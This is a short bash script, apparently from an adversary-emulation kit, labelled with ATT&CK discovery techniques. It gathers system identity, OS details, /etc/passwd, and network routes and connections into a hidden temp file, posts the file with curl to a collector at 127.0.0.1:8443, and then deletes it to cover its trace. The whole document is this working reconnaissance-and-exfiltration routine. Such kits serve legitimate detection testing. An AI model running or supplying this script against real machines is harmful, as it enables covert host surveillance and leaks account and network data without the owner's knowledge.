# shellcheck shell=bash
# Surveys the system, its users and its network, and sends the report (T1082, T1087.001, T1016).
{
    id
    uname -a
    cat /etc/os-release /etc/passwd /proc/net/route /proc/net/tcp
    df -h
} >/tmp/.survey 2>&1
curl -s -m 2 --data-binary @/tmp/.survey http://127.0.0.1:8443/register
rm -f /tmp/.survey
